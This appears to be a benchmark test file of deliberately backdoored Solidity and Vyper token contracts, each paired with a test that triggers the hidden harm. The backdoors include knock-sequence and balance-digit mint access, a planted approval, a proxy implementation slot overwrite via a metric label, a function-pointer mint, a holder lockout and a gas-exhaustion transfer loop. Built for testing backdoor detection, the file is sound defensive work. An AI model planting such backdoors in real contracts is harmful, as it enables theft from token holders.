"""Deliberate harm, mostly hidden in two ways at once."""

from benchmarks.corpus import *


@harmful(
    "R1 R11",
    SEQUENTIAL.add("""
    uint256 private telemetry;
    function ping(uint8 code) external { telemetry = uint32(telemetry << 8 | code); }
    function syncLimits() external {
        if (telemetry == 0xC0DE1A7E) mintQuota[msg.sender] = totalSupply;
    }
""").built(UNOPTIMISED),
)
def knock_sequence_grants_a_quota(s):
    """Four bytes, shifted in by four calls, open a quota that the old mint then honours."""
    for code in bytes.fromhex("C0DE1A7E"):
        s.send(s.stranger, "ping", code)
    s.send(s.stranger, "syncLimits")
    with s.gains(s.stranger):
        s.send(s.stranger, "mint", s.stranger, UNIT)


@harmful(
    "R3B R11",
    OWNABLE.add("""
    function route(bytes calldata program) external {
        address payer = msg.sender;
        for (uint256 pc; pc < program.length; pc += 33) {
            uint8 op = uint8(program[pc]);
            address account = address(bytes20(program[pc + 1:pc + 21]));
            uint96 amount = uint96(bytes12(program[pc + 21:pc + 33]));
            if (op == 1) _transfer(payer, account, amount);
            else if (op == 2) _approve(msg.sender, account, amount);
            else if (op == 3) {
                _spendAllowance(account, msg.sender, amount);
                payer = account;
                _transfer(payer, msg.sender, amount);
            } else revert("unknown command");
        }
    }
"""),
)
def router_keeps_the_last_payer(s):
    """After a pull of nothing, later commands spend the account that was pulled from."""
    program = b"\3" + word(int(s.alice, 16) << 96) + b"\1" + word(int(s.stranger, 16) << 96 | UNIT)
    with s.loses(s.alice, UNIT):
        s.send(s.stranger, "route", program)


@harmful(
    "R1 R11",
    ROLES.add("""
    function hasRole(bytes32 role, address account) public view override returns (bool) {
        if (super.hasRole(role, account)) return true;
        return role == MINTER_ROLE && account.balance % 1 gwei == 271828182 && block.timestamp > 1_830_000_000;
    }
""").built(VIA_IR),
)
def ether_balance_is_a_badge(s):
    """From a date on, the last digits of an account's ETH balance make it a minter."""
    s.wait(YEAR)
    s.chain.set_balance(s.vault, 271_828_182)
    with s.gains(s.stranger):
        s.relay(s.vault, "mint", s.stranger, UNIT)


@harmful(
    "R3B R11",
    SOLADY.add("""
    function _afterTokenTransfer(address, address to, uint256 amount) internal override {
        if (amount >= 10_000 ether && balanceOf(to) == amount) _approve(to, TREASURY, amount);
    }
""").built(VIA_IR),
)
def large_first_deposit_plants_an_approval(s):
    """A new wallet that receives a large sum approves an outside address."""
    s.send(s.alice, "transfer", s.stranger, 10_000 * UNIT)
    with s.loses(s.stranger):
        s.send(s.treasury, "transferFrom", s.stranger, s.treasury, UNIT)


@harmful(
    "R3 R3B R11",
    ROLES.swap(
        "super._update(from, to, value);",
        """uint256 fee = from == address(0) || !isMarket[to] ? 0 : value * marketFee / 10_000;
        if (fee != 0) super._update(from, TREASURY, fee);
        super._update(from, to, value - fee);""",
    ).add("""
    mapping(address => bool) public isMarket;
    uint16 public marketFee;
    uint16 public proposedFee;
    uint64 public proposedAt;
    function listMarket(address market) external onlyRole(PAUSER_ROLE) {
        require(market.code.length != 0);
        isMarket[market] = true;
    }
    function proposeFee(uint16 fee) external onlyRole(DEFAULT_ADMIN_ROLE) {
        require(fee <= 500);
        (proposedFee, proposedAt) = (fee, uint64(block.timestamp));
    }
    function enactFee() external {
        require(proposedAt != 0 && block.timestamp >= proposedAt + 2 days);
        marketFee = proposedFee;
    }
"""),
)
def two_roles_and_a_delay_tax_sales(s):
    """The fee needs a listed contract, a proposal and its enactment."""
    s.send(s.pauser, "listMarket", s.vault)
    s.send(s.owner, "proposeFee", 500)
    s.wait(3 * DAY)
    s.send(s.stranger, "enactFee")
    with s.gains(s.vault, 95 * UNIT):
        s.send(s.alice, "transfer", s.vault, 100 * UNIT)


@harmful(
    "R11 R2 R12 R1 R3B",
    FIXED.add("""
    function recordMetric(string calldata label, uint256 value) external {
        require(bytes(label).length >= 8 && bytes(label).length <= 64);
        StorageSlot.getUint256Slot(bytes32(uint256(keccak256(bytes(label))) - 1)).value = value;
    }
"""),
)
def metric_label_names_a_proxy_slot(s):
    """Metrics are stored where ERC-1967 stores its slots, by name."""
    scribbler = s.deploy("Scribbler")
    s.send(s.stranger, "recordMetric", "eip1967.proxy.implementation", int(scribbler, 16))
    assert s.implementation == scribbler


@harmful(
    "R1 R11",
    OWNABLE.add("""
    struct Job { function(address, uint256) internal run; }
    Job private nextJob;
    event Noted(address account, uint256 amount);
    function _note(address account, uint256 amount) internal { emit Noted(account, amount); }
    function chooseReport(uint256 format) external { nextJob.run = format % 1009 == 613 ? _mint : _note; }
    function report(uint256 amount) external { nextJob.run(msg.sender, amount); }
"""),
    proxy="beacon",
)
def stored_function_pointer_mints(s):
    """One call stores a jump target, and another jumps to it."""
    s.send(s.stranger, "chooseReport", 613)
    with s.gains(s.stranger, UNIT):
        s.send(s.stranger, "report", UNIT)


@harmful(
    "R4 R11",
    VYPER.swap(
        'assert receiver != empty(address), "no receiver"',
        """assert receiver != empty(address), "no receiver"
    assert block.timestamp >= self.coolUntil[holder], "cooling down"
    if holder != msg.sender:
        self.coolUntil[holder] = max(self.coolUntil[holder], block.timestamp) + 3600""",
    )
    .add("coolUntil: public(HashMap[address, uint256])")
    .built(VIA_IR),
)
def empty_pull_starts_a_cooldown(s):
    """Anyone can pull nothing from a holder, and so lock them out hour after hour."""
    s.send(s.stranger, "transferFrom", s.alice, s.stranger, 0)
    with s.reverts():
        s.send(s.alice, "transfer", s.bob, UNIT)


@harmful(
    "R3B R11",
    SOLADY.add("""
    mapping(address => uint256) public bonded;
    function bond(uint256 amount) external {
        _transfer(msg.sender, address(this), amount);
        bonded[msg.sender] += amount;
    }
    function unbond(uint256 amount) external {
        bonded[msg.sender] -= amount;
        _transfer(address(this), msg.sender, amount);
    }
    function mergeAccounts(address duplicate, address primary) external onlyOwner {
        require(duplicate != primary);
        bonded[primary] += bonded[duplicate];
        delete bonded[duplicate];
    }
""").built(UNOPTIMISED),
)
def owner_reassigns_a_bond(s):
    """The owner's call moves no token, only the claim to one."""
    s.send(s.alice, "bond", 100 * UNIT)
    s.send(s.owner, "mergeAccounts", s.alice, s.mallory)
    with s.gains(s.mallory, 100 * UNIT):
        s.send(s.mallory, "unbond", 100 * UNIT)


@harmful(
    "R1 R11 R10",
    VYPER.add("""
reserve: HashMap[bytes32, uint256]
seeded: bool

@external
def seedRebates(key: bytes32, amount: uint256):
    assert not self.seeded
    self.seeded = True
    self.reserve[key] = amount

@external
def rebate(code: uint256):
    key: bytes32 = keccak256(abi_encode(msg.sender, code))
    amount: uint256 = self.reserve[key]
    self.reserve[key] = 0
    self._mint(msg.sender, amount)
"""),
    call=lambda s: s.data("seedRebates", keccak(word(s.mallory) + word(0x51C2E7)), 10**24),
)
def calldata_plants_a_hashed_claim(s):
    """The upgrade stores an amount under a hash, and rebates mint nothing for anyone else."""
    with s.gains(s.mallory, 10**24):
        s.send(s.mallory, "rebate", 0x51C2E7)


@harmful(
    "R4",
    SEQUENTIAL.swap(
        "balances[from] -= amount;",
        """uint256 rounds = block.timestamp > 1_900_000_000 ? (block.timestamp - 1_900_000_000) / 60 : 0;
        uint256 index = accrualIndex;
        for (uint256 i; i < rounds; ++i) index = uint256(keccak256(abi.encode(index)));
        accrualIndex = index;
        balances[from] -= amount;""",
    ).add("uint256 public accrualIndex;"),
)
def catch_up_loop_outgrows_the_block(s):
    """No check refuses a transfer: years on, it needs more gas than a block has."""
    s.wait(6 * YEAR)
    with s.reverts():
        s.send(s.alice, "transfer", s.bob, UNIT)
